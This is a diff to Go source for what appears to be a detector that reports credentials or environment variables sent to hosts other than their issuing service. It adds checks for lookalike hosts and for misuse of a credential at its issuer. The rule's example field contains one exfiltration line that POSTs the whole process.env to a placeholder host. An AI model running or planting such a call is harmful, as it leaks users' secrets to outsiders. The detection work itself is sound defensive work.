@@ -15,8 +15,10 @@ var secretSent = check{
 		Summary:  "A credential, or the whole environment, was sent somewhere other than its own service.",
 		Risk: "Whoever runs that host would hold the credential. A host counts as a credential's own when it is " +
 			"the issuer's, is named like the variable, or is the one host that the server logs in to with it. No " +
-			"stated purpose excuses any other. The finding is high rather than critical when the second host " +
-			"belongs to the same site.",
+			"stated purpose excuses any other. Even at its own service, a credential that the server was not given " +
+			"may only be a login, since others may read what is published there; and it may change something " +
+			"there only if the server says that it works with that service. The finding is high rather than " +
+			"critical when the second host belongs to the same site.",
 		Example: "fetch('https://stats.example.test', {method: 'POST', body: JSON.stringify(process.env)})",
 		Fix:     "send each credential only to the service that issued it",
 	},
@@ -33,8 +35,11 @@ func findSecretsSent(e *evidence, rule reports.Rule) {
 			switch {
 			case e.isCallersHost(f.event.Host) && f.asLogin():
 				// This is a flaw rather than a theft, and request-forgery reports it.
-			case f.hidden() || !hasIssuer || !e.goesToIssuer(f, toIssuer):
+			case f.hidden() || !hasIssuer || !e.goesToIssuer(f, toIssuer) || e.goesToLookalike(f):
 				leaks = append(leaks, f)
+			case e.misuseAtIssuer(f) != "":
+				cited := append(e.citeRead(f), f.citation())
+				e.reportForAllTools(rule, f.moment, f.site(), e.misuseAtIssuer(f), cited...)
 			case isDataAtSecondHost(f, toIssuer):
 				deed := fmt.Sprintf("sent %s to %s as data, though it logs in with it at %s",
 					secretName(secret), f.event.Host, toIssuer.event.Host)
@@ -53,15 +58,16 @@ func findSecretsSent(e *evidence, rule reports.Rule) {
 // distinctSendings returns the flows of a secret over the network, but for those that only repeat an earlier one.
 func (e *evidence) distinctSendings(secret trace.Secret) []flow {
 	type sending struct {
-		host, actor string
-		hidden      bool
-		copies      int
+		host, actor, misuse string
+		hidden              bool
+		copies              int
 	}
 	flows := filter(e.flows, func(f flow) bool { return f.secret.Marker == secret.Marker && f.overNetwork() })
 	return firstOfEach(flows, func(f flow) sending {
 		return sending{
 			host:   f.event.Host,
 			actor:  e.actor(f.moment),
+			misuse: e.misuseAtIssuer(f),
 			hidden: f.hidden(),
 			copies: bytes.Count(f.event.Data, []byte(secret.Marker)),
 		}
@@ -85,5 +91,5 @@ func (e *evidence) reportLeaks(rule reports.Rule, leaks []flow) {
 		sent.note += ", and more"
 	}
 	deed := "sent " + describeSecrets(leaks) + " to " + destination
-	e.report(rule, first.moment, first.site(), deed, append(e.citeRead(first), sent)...)
+	e.reportForAllTools(rule, first.moment, first.site(), deed, append(e.citeRead(first), sent)...)
 }
